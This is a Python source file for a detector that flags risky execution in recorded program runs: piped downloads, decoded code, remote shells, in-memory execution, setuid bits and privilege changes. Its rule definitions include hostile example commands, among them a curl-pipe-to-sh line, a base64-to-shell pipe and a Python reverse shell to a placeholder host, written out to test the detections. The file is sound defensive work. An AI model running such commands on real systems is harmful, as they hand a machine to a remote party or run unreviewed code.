"""Untrusted programs, privilege changes and setuid bits."""

import re
from collections.abc import Callable, Iterable

import msgspec

from bellglass.analysis.context.programs import SHELLS, invocation, tool_name
from bellglass.analysis.detector import Context
from bellglass.analysis.detectors.execution.downloads import Downloads
from bellglass.analysis.detectors.execution.provenance import Provenance, Run
from bellglass.analysis.detectors.matching import RuleDetector
from bellglass.catalogue.rule import Rule
from bellglass.record.event import Event

_SHIP_IT = "Ship the code with the subject, where it can be read, or declare it as a pinned dependency."
_STAY_A_USER = "Do the job with the user's own rights."
DOWNLOADED = Rule(
    id="execution.downloaded",
    rule_class="execution",
    severity="high",
    attack="T1105",
    reason="Code that is fetched at run time was never reviewed, and can change at any moment.",
    fix=_SHIP_IT,
    fires="curl -s https://get.invalid/setup | sh",
    quiet="curl -s https://api.invalid/data > data.json; sh -c 'wc -c data.json'",
)
DECODED = Rule(
    id="execution.decoded",
    rule_class="execution",
    severity="medium",
    attack="T1140",
    reason="Code that is decoded straight into an interpreter is hidden from whoever reads the subject.",
    fix="Keep the code as plain text.",
    fires="echo ZWNobyBoaQ== | base64 -d | sh",
    quiet="echo ZWNobyBoaQ== | base64 -d | wc -c",
)
REMOTE_SHELL = Rule(
    id="execution.remote-shell",
    rule_class="execution",
    severity="critical",
    attack="T1059.004",
    reason="A shell that takes its commands from a connection gives the machine to whoever is at the other end.",
    fix="Do not install this.",
    fires="python3 -c \"import socket, subprocess; s = socket.create_connection(('control.invalid', 4444)); "
    "s.shutdown(0); subprocess.run(['sh', '-i'], stdin=s)\"",
    quiet="echo 'echo hi' | bash",
)
MEMORY = Rule(
    id="execution.memory",
    rule_class="execution",
    severity="high",
    attack="T1620",
    reason="A program that runs from memory, or from a deleted file, leaves nothing to inspect.",
    fix=_SHIP_IT,
    actions=("exec",),
    flags=("memory",),
    fires="python3 -c \"import os; f = os.memfd_create('x'); os.write(f, open('/bin/true', 'rb').read()); "
    "os.execve(f, ['x'], {})\"",
    quiet="cp /bin/true built && ./built",
)
SETUID = Rule(
    id="execution.setuid",
    rule_class="execution",
    severity="high",
    attack="T1548.001",
    reason="A setuid or setgid program gives its owner's rights to anyone who runs it.",
    fix=_STAY_A_USER,
    actions=("chmod",),
    flags=("setuid", "setgid"),
    fires="cp /bin/true helper && chmod u+s helper",
    quiet="mkdir shared && chmod g+s shared",
)
ELEVATE = Rule(
    id="execution.elevate",
    rule_class="execution",
    severity="medium",
    attack="T1548.003",
    reason="The program runs commands as another user.",
    fix=_STAY_A_USER,
    actions=("exec",),
    resources=("sudo", "sudoedit", "su", "doas", "pkexec", "run0"),
    fires="su -c id < /dev/null",
    quiet="command -v sudo su",
)
PRIVILEGE = Rule(
    id="execution.privilege",
    rule_class="execution",
    severity="high",
    attack="T1548",
    reason="The call takes on another identity, reaches into the kernel or another process, or evades the recorder.",
    fix=_STAY_A_USER,
    fires="python3 -c 'import os; os.setuid(0)'",
    quiet="python3 -c 'import os; os.setuid(os.getuid())'",
)
NAMESPACE = Rule(
    id="execution.namespace",
    rule_class="execution",
    severity="low",
    attack="T1611",
    reason="Namespaces and mounts serve a program's own sandbox, and also attempts to leave this one.",
    fix="Nothing, if the program is a browser or another tool that confines itself.",
    fires="unshare --user true",
    quiet="nice true",
)
RULES = (DOWNLOADED, DECODED, REMOTE_SHELL, MEMORY, SETUID, ELEVATE, PRIVILEGE, NAMESPACE)

_MAX_HELD = 4096
_MAX_DOUBTS = 10
_IDENTITY_CALLS = ("setuid", "setgid", "setreuid", "setregid", "setresuid", "setresgid", "setfsuid", "setfsgid")
_CONFINING_CALLS = ("unshare", "mount", "umount", "pivot_root", "chroot", "open_tree", "fsmount", "move_mount")
# Probes for features, and calls that only give rights up or that the recorder refuses without harm.
_QUIET_CALLS = ("io_uring", "prctl", "landlock", "capset", "setgroups", "chown", "fchown", "lchown")


class ExecutionDetector(RuleDetector):
    def __init__(self, context: Context) -> None:
        super().__init__(context, RULES)
        self._managers = context.managers
        self._flow = flow = Provenance(context)
        self._downloads = Downloads(self.record, context.texts)
        self._held: dict[tuple[object, ...], Run] = {}
        """What was run, until it is known whether its file was written again."""
        self._doubts: dict[str, None] = {}
        self._folders = {change.path for change in self.run.changes if change.kind == "dir"}
        self._confined: set[int] = set()
        self._listening: Event | None = None
        self._handlers: dict[str, Callable[[Event], None]] = {
            "spawn": flow.see_spawn,
            "exit": flow.see_exit,
            "write": flow.see_write,
            "read": self._see_read,
            "exec": self._see_exec,
            "privilege": self._see_privilege,
            "mkdir": self._see_mkdir,
            "listen": self._see_listen,
            "chmod": super().see,
            **dict.fromkeys(("rename", "link", "symlink"), flow.see_move),
            **dict.fromkeys(("resolve", "connect", "request"), self._see_traffic),
        }
        self.actions = frozenset(self._handlers)

    def handler(self, action: str) -> Callable[[Event], None]:
        return self._handlers[action]

    def _see_read(self, event: Event) -> None:
        files = self._flow.files
        if files and (source := files.get(event.resource) or files.get(event.origin)) and event.outcome == "succeeded":
            self._flow.see_read(event, source)
            self._hold_runs()

    def _see_exec(self, event: Event) -> None:
        self.see(event)
        self._flow.see_exec(event)
        if self._flow.runs:
            self._hold_runs()
        if self._listening and tool_name(event.resource) in SHELLS:
            self._see_bind_shell(event, self._listening)

    def _see_listen(self, event: Event) -> None:
        if "local" not in event.flags and "udp" not in event.flags and not event.resource.startswith("unix:"):
            self._listening = event

    def _see_bind_shell(self, event: Event, listening: Event) -> None:
        witness = self.collector.witness(event)
        called, caller = invocation(event.resource, event.argv), witness.process.parent
        if called and called.streamed and caller and caller.pid == listening.pid:
            what = f"a shell behind the open port {listening.resource}"
            self.collector.add(REMOTE_SHELL, witness, listening.resource, "start", what, related=[listening.seq])

    def _see_traffic(self, event: Event) -> None:
        self._flow.see_traffic(event)
        self._hold_runs()

    def _hold_runs(self) -> None:
        for run in self._flow.runs:
            if len(self._held) >= _MAX_HELD:
                self._doubt("more code was run after downloads than can be followed")
                self.finish()
            source = run.source
            self._held.setdefault((run.way, source.copy, source.event.seq, run.witness.process, run.holder), run)
        self._flow.runs.clear()

    def finish(self) -> None:
        for run in self._held.values():
            source, what = run.source, self.places.short(run.path) or "piped code"
            origin = self._downloads.origin(source, run.holder)
            if origin == "own" or run.witness.exempt:
                continue
            if run.way == "handed":
                self._doubt(f"{run.witness.process.name} may have run {what}, which may be from {source.name}")
            elif isinstance(origin, Event):
                name = origin.resource if origin.action == "request" else source.name
                self._report_run(run._replace(source=source._replace(event=origin, name=name)))
            else:
                self._doubt(f"the record cannot tell whether {what}, which was run, holds text from {source.name}")
        self._held.clear()

    def _doubt(self, reason: str) -> None:
        if len(self._doubts) < _MAX_DOUBTS:
            self._doubts[f"{reason}. Review it by hand"] = None

    def doubts(self) -> Iterable[str]:
        if self._flow.lost_files:
            self._doubt("more files were written after downloads than can be followed")
        return self._doubts

    def _report_run(self, run: Run) -> None:
        source, witness = run.source, run.witness
        if source.event.outcome in ("denied", "failed"):
            witness = witness._replace(event=msgspec.structs.replace(witness.event, outcome=source.event.outcome))
        if source.kind == "decoding":
            rule, what = DECODED, f"what {source.name} decoded"
        elif run.way == "socket":
            rule, what = REMOTE_SHELL, f"commands from {source.name}"
        elif run.way == "file":
            rule, what = DOWNLOADED, f"{self.places.short(run.path)}, which came from {source.name}"
        elif run.way == "eval":
            rule, what = DOWNLOADED, f"code that evaluates text, with a download from {source.name}"
        else:
            rule, what = DOWNLOADED, f"code straight from {source.name}"
        key = run.path or f"{source.event.step} {source.event.pid}"
        related, weight = [source.event.seq], (source.event.action == "request") + (source.code_request is source.event)
        self.collector.add(rule, witness, run.path or source.name, "run", what, related=related, weight=weight, key=key)

    def _see_mkdir(self, event: Event) -> None:
        if len(self._folders) < 1 << 16:
            self._folders.add(event.resource)

    def matched(self, rule: Rule, event: Event, resource: str) -> None:
        if rule is SETUID:
            # On a folder, setgid only hands its group down.
            on_folder = "directory" in event.flags or resource in self._folders or resource == self.places.workdir
            if not (on_folder and "setuid" not in event.flags) and not self._by_dpkg(event):
                bit = "setuid" if "setuid" in event.flags else "setgid"
                what = f"the {bit} bit of {self.places.short(resource)}"
                self.collector.add(rule, self.collector.witness(event), resource, "set", what)
        elif rule is not ELEVATE or not self._by_dpkg(event):
            super().matched(rule, event, resource)

    def _by_dpkg(self, event: Event) -> bool:
        """apt and dpkg change user for their downloads, and packages may hold setuid programs."""
        return self._managers.is_system_install(self.processes.of(event))

    def _see_privilege(self, event: Event) -> None:
        call, _, arguments = event.resource.partition("(")
        if "unchanged" in event.flags or call.startswith(_QUIET_CALLS) or "PTRACE_TRACEME" in arguments:
            return
        witness = self.collector.witness(event)
        rule = PRIVILEGE
        if call.startswith(_IDENTITY_CALLS):
            dropped = event.outcome == "succeeded" and "0" not in re.findall(r"-?\d+", arguments)
            if dropped or witness.process.seq in self._confined or self._by_dpkg(event):
                return
        elif "CLONE_NEWUSER" in arguments:
            rule = NAMESPACE
            if event.outcome == "succeeded" and len(self._confined) < 4096:
                self._confined.add(witness.process.seq)
        elif call == "unshare" and "CLONE_NEW" not in arguments:
            return
        elif call.startswith(_CONFINING_CALLS) and witness.process.seq in self._confined:
            rule = NAMESPACE
        self.report(rule, witness, event.resource)
